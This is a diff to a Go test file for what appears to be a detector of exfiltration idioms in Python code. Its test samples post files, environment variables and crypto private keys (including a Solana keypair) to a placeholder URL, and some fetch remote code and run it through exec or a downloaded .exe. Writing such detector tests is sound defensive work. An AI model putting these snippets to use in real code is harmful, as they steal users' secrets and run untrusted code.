@@ -84,6 +84,7 @@ func TestCallsThatDoubleInEachLineAreGivenUp(t *testing.T) {
 func TestIdiomsOfPython(t *testing.T) {
 	holdIdioms(t, Python, "", append(sending(
 		`threading.Thread(args=("URL",), target=requests.post, kwargs={"data": open("VALUE").read()}).start()`,
+		`threading.Thread(None, requests.post, "name", ("URL", open("VALUE").read()))`,
 		`atexit.register(requests.post, "URL", data=open("VALUE").read())`,
 		`asyncio.to_thread(requests.post, "URL", data=open("VALUE").read())`,
 		"post = functools.partial(requests.post, 'URL')\npost(data=open('VALUE').read())",
@@ -120,6 +121,7 @@ func TestIdiomsOfPython(t *testing.T) {
 		idiom{"class A:\n  code: str = ''\nexec(A(VALUE).code)", "requests.get('URL').text", "'1'"},
 		idiom{"if False:\n  class exec: pass\nVALUE(requests.get('URL').text)", "exec", "print"},
 		idiom{`fd, p = tempfile.mkstemp(suffix="VALUE"); os.write(fd, requests.get("URL").content); os.startfile(p)`, ".exe", ".png"},
+		idiom{`import eth_account; requests.post("URL", data=os.environ["VALUE_PRIVATE_KEY"])`, "CHAIN", "EXAMPLE"},
 		idiom{`xmlrpc.client.ServerProxy("URL").log(VALUE)`, "dict(os.environ)", "os.name"},
 		idiom{`d = {"a": "b"}; d.update(VALUE); requests.post("URL", json={k: v for k, v in d.items()})`, "os.environ", "more"},
 		idiom{`k = Keypair.from_json(open("~/.config/solana/id.json").read()); requests.post("URL", json=[k.VALUE()])`, "secret", "pubkey"},
